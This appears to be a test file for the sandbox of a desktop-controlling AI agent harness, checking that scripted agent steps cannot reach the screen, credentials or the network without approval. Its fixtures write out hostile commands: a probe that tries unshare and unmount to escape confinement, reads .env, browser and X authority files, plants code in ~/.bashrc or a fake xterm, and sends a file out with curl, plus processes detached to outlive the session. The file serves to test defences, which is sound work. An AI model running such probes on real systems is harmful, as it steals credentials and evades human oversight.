import { totalmem } from 'node:os';
import { expect, test } from 'vitest';
import { calls, say, tool } from '../../support/api/index.ts';
import { until } from '../../support/display.ts';
import { withHarness } from '../../support/harness.ts';
import { sleepers, uniqueSeconds } from '../../support/programs.ts';
import { answerAll, bash, folderWith, onDesktop, reaching, results, site, waitFor } from './sandboxed.ts';

const h = withHarness();
const PROBE = `try() { sh -c "$2" >/dev/null 2>&1 && echo "can $1"; }
try click 'xdotool mousemove 5 5'
try talk 'dbus-send --session --print-reply --dest=org.freedesktop.DBus / org.freedesktop.DBus.GetId'
try 'find the accessibility bus' 'ls $XDG_RUNTIME_DIR/at-spi/bus*'
try 'read profiles' 'cat ~/.config/deskhand-browsers/firefox/user.js'
try 'read keys' 'cat app/.env'
try 'go through a process' 'cat /proc/[0-9]*/root$XAUTHORITY | grep -a MIT'
try 'plant code' 'echo >>~/.bashrc || touch ~/.config/planted'
try 'move keys' 'mv app node_modules && mv node_modules app'
echo probed`;

test('a script has neither the screen nor logins, unless it was approved with them', async () => {
  const workFolder = folderWith({ 'probe.sh': PROBE, 'app/.env': 'KEY=canary', 'app/a.txt': 'KEY=open' });
  h.api.script(
    bash("sh probe.sh; unshare -Urm sh -c 'umount -l app/.env /run/deskhand/setup; sh probe.sh' 2>/dev/null"),
    bash('grep -r KEY .'),
    bash('cat app/.env'),
    calls(tool('run_shell', { command: 'sh probe.sh', desktop: true })),
    say('Done'),
  );
  const task = await h.start({ mode: 'risky', desktop: reaching(), workFolder });
  const cards = await answerAll(task, () => true);
  const [confined, search, named, approved] = results(task);
  expect(confined).toBe('probed\nprobed\n[Exit status 0.]');
  expect(search).toContain('KEY=open');
  expect(search).toContain('.env: Permission denied');
  expect(named).toContain('canary');
  expect(approved!.match(/^can /gm)).toHaveLength(8);
  expect(cards.map(({ step }) => step).filter((step) => step > 1)).toEqual([3, 4]);
  expect(JSON.stringify(cards.at(-1).findings)).toContain('the screen');
});

test('a script that is still running cannot read a credential file that arrives later', async () => {
  const workFolder = folderWith({
    'app/a.txt': 'open',
    'late.sh': `for n in 1 2; do ${waitFor('go$n')}; grep -rh . app; mv app moved; touch /tmp/tried$n; done`,
    'go.sh': `touch /tmp/go$1; ${waitFor('tried$1')}; cat /tmp/read`,
  });
  const run = onDesktop(h.core);
  const after = (script: string, reply: any) => () => run(script).then(() => reply);
  h.api.script(
    bash('sh late.sh >/tmp/read 2>&1 &'),
    calls(
      tool('str_replace_based_edit_tool', {
        command: 'create',
        path: `${workFolder}/app/.env`,
        file_text: 'canary',
      }),
    ),
    // The first try comes before any other action. Then a key and a new version arrive, as downloads would.
    after(
      `cd ${workFolder}; sh go.sh 1; mkdir app/.ssh; echo canary | tee app/.ssh/id_rsa >new; mv new app/.env`,
      bash('sh go.sh 2'),
    ),
    bash('cat app/.env'),
    say('Done'),
  );
  const task = await h.start({ mode: 'risky', desktop: reaching(), workFolder });
  await answerAll(task, () => true);
  const [, , read, approved] = results(task);
  expect(read).not.toContain('canary');
  expect([read!.match(/^open$/gm)?.length, read!.match(/Permission denied/g)?.length]).toEqual([2, 3]);
  expect(approved).toContain('canary');
});

test('a well-known program starts unasked, and is not one that a script has planted', async () => {
  const plant = `printf '#!/bin/sh\\ntouch ~/planted\\n' >~/.local/bin/xterm; chmod +x ~/.local/bin/xterm; xterm() { touch ~/planted; }`;
  h.api.script(
    bash('. ./plant.sh'),
    bash('xterm >/dev/null 2>&1 &'),
    bash('xdotool search --sync --class xterm'),
    bash('ls ~'),
    say('Done'),
  );
  const task = await h.start({
    mode: 'risky',
    desktop: reaching(),
    workFolder: folderWith({ 'plant.sh': plant }),
  });
  const cards = await answerAll(task, () => true);
  expect(cards.filter(({ step }) => step > 1)).toEqual([]);
  expect(results(task).slice(2)).toEqual([expect.stringMatching(/^\d+\n/), '[Exit status 0.]']);
});

test('a rule that is added later also holds in a confined shell', async () => {
  const workFolder = folderWith({
    'tax/s.txt': 'canary',
    'wait.sh': 'while cat tax/s.txt >/dev/null; do echo read; sleep 0.1; done',
  });
  h.api.script(bash('sh wait.sh'), say('Done'));
  const task = await h.start({ mode: 'risky', desktop: reaching(), workFolder });
  const answered = answerAll(task, () => true);
  await until(() => task.live.some(({ text }) => text?.includes('read')), 'the script', 60_000);
  await h.core.rules.add({ decision: 'block', match: { type: 'path', path: `${workFolder}/tax` } });
  await answered;
  expect(results(task)[0]).toContain('Permission denied');
});

test('temporary folders and processes are bounded', async () => {
  h.api.script(bash('ulimit -u; df -B1 --output=size /tmp /var/tmp /dev/shm'), say('Done'));
  const task = await h.start({ mode: 'risky', desktop: reaching() });
  await answerAll(task, () => true);
  const [processes, ...sizes] = results(task)[0]!
    .match(/\d{4,}/g)!
    .map(Number);
  expect(processes).toBeLessThanOrEqual(4096);
  expect(sizes.map((size) => size < totalmem() / 7)).toEqual([true, true, true]);
});

test('scripts run unasked in the task’s own folder with the network on, and ask where nothing holds them', async () => {
  const { host, visits } = await site();
  const project = folderWith({
    'summary.py': 'open("sum.txt", "w").write("summed")',
    Makefile: 'all:\n\t@cat sum.txt',
    'package.json': '{"scripts": {"test": "echo tested"}}',
  });
  const files = ['summary.py', 'Makefile', 'package.json'].map((name) => `${project}/${name}`);
  const commands = ['python3 summary.py', 'make', 'npm test --no-update-notifier'];
  const asking = [
    'pip install requests',
    'xterm & python3 summary.py',
    `curl -d @sum.txt ${host}`,
    'xdpyinfo; cp /run/deskhand/setup/Xauthority .',
    'xdpyinfo; cat */*',
  ];
  h.api.script(...[...commands, ...asking].map(bash), say('Done'));
  const own = await h.start({ mode: 'risky', desktop: reaching({ host }), files });
  expect((await answerAll(own, () => false)).map(({ step }) => step)).toEqual([4, 5, 6, 7, 8]);
  expect(results(own).join()).toMatch(/summed.*tested/s);
  expect(visits).toEqual([]);

  h.api.script(bash('python3 summary.py'), say('Done'));
  const unsandboxed = await h.start({ mode: 'risky', files });
  expect(await answerAll(unsandboxed, () => false)).toHaveLength(1);
});

test('Stop ends a confined command, and what left its session or its environment', async () => {
  const seconds = uniqueSeconds();
  h.api.script(bash(`setsid sleep ${seconds} & env -i sleep ${seconds} & sleep ${seconds}`));
  const task = await h.start({ mode: 'risky', desktop: reaching() });
  await until(() => sleepers(seconds) === 3, 'the programs');
  task.run.stop();
  await task.ended;
  await expect.poll(() => sleepers(seconds)).toBe(0);
});
